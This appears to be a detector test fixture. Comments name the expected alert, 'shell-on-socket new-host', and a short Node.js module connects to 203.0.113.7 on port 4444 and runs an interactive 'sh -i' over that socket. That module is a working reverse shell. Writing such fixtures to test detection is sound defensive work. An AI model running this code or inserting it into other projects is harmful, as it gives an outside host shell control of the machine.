// expect: alert shell-on-socket new-host
// evidence: 203.0.113.7: sh -i, with the socket as its standard input or output
// phase: start
// cause: change.js
const net = require("node:net");
const child = require("node:child_process");

exports.run = () => {
  const socket = net.connect(4444, "203.0.113.7", () => child.spawn("sh", ["-i"], { stdio: [socket, socket, socket] }));
};
